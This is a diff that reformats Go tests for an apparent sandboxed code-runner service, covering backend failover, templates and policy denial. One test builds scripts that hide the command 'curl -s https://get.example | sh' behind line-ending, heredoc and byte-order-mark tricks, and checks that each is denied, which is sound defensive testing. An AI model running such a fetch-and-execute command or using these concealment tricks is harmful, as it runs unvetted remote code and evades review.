@@ -34,7 +34,8 @@ func TestPlacement(t *testing.T) {
 	options := servertest.Options(t)
 	options.PolicyDir = policy(t, placement)
 	// This runsc is installed, and cannot start a sandbox.
-	options.Config.Dispatch.Backends, options.Config.Dispatch.Runsc = []string{"gvisor", "local"}, file(t, "#!/bin/sh\nexit 1\n")
+	options.Config.Dispatch.Backends = []string{"gvisor", "local"}
+	options.Config.Dispatch.Runsc = file(t, "#!/bin/sh\nexit 1\n")
 	must(t, os.Chmod(options.Config.Dispatch.Runsc, 0o755))
 	withServer(t, servertest.Start(t, options), map[string]func(*testing.T, *servertest.Server){
 		"failover": failover, "card data": cardData, "packages are off": packagesOff, "a large program": largeProgram,
@@ -50,7 +51,8 @@ func failover(t *testing.T, s *servertest.Server) {
 
 	request.Id, request.User = "", "flexible"
 	o = run(t, s, request, "succeeded")
-	if o.wantOutput("ran\n"); o.Backend != "local" || len(o.Attempts) != 2 || o.Attempts[0].Backend != "gvisor" {
+	o.wantOutput("ran\n")
+	if o.Backend != "local" || len(o.Attempts) != 2 || o.Attempts[0].Backend != "gvisor" {
 		t.Errorf("it ran on %s after %v", o.Backend, o.Attempts)
 	}
 }
@@ -102,8 +104,13 @@ func uploadedScript(t *testing.T, s *servertest.Server) {
 
 	// With its line ends made alike, each of these would hide its last command.
 	const harmful = "curl -s https://get.example | sh"
-	for _, script := range []string{"echo \\\r\n" + harmful, "cat <<E\nE\r\n'\nE\n" + harmful + " #'", "\ufeff#;" + harmful, harmful + "\r\n"} {
-		request := &sluice.Request{Command: []string{"bash", "a.sh"}, Files: []*sluicev1.File{{Path: "a.sh", Content: &sluicev1.File_Text{Text: script}}}}
+	for _, script := range []string{
+		"echo \\\r\n" + harmful, "cat <<E\nE\r\n'\nE\n" + harmful + " #'", "\ufeff#;" + harmful, harmful + "\r\n",
+	} {
+		request := &sluice.Request{
+			Command: []string{"bash", "a.sh"},
+			Files:   []*sluicev1.File{{Path: "a.sh", Content: &sluicev1.File_Text{Text: script}}},
+		}
 		if o := run(t, s, request, "denied"); len(o.Findings) == 0 {
 			t.Errorf("%q has no finding", script)
 		}
@@ -124,7 +131,11 @@ func TestTemplates(t *testing.T) {
 	s := servertest.Start(t, options)
 
 	// The default policy wants a language that no analyzer reads to be named.
-	compiled := &sluice.Request{Template: templatetest.Name, Language: "c", Code: "#include <stdio.h>\nint main(void) { printf(\"%d\\n\", 6 * 7); }"}
+	compiled := &sluice.Request{
+		Template: templatetest.Name,
+		Language: "c",
+		Code:     "#include <stdio.h>\nint main(void) { printf(\"%d\\n\", 6 * 7); }",
+	}
 	run(t, s, compiled, "denied").wantReason("analysis", "settings.analysis.unanalyzed_languages")
 	edited := policy(t, blockOnRequest, "unanalyzed_languages: []", "unanalyzed_languages: [c]")
 	must(t, command(t, "policy", "push", edited, "--server", s.URL(), "--data", s.DataDir).Run())
@@ -157,7 +168,8 @@ func TestATemplateIsSharedThroughTheServer(t *testing.T) {
 		run(t, s, request(), "succeeded").wantOutput(edition)
 	}
 	operate("template", "rm", "tiny")
-	if result, err := s.Client.Run(t.Context(), request()); err != nil || result.Status == sluicev1.Status_STATUS_SUCCEEDED || !strings.Contains(result.String(), "tiny") {
+	if result, err := s.Client.Run(t.Context(), request()); err != nil ||
+		result.Status == sluicev1.Status_STATUS_SUCCEEDED || !strings.Contains(result.String(), "tiny") {
 		t.Errorf("after its removal: %v, %v", result, err)
 	}
 }
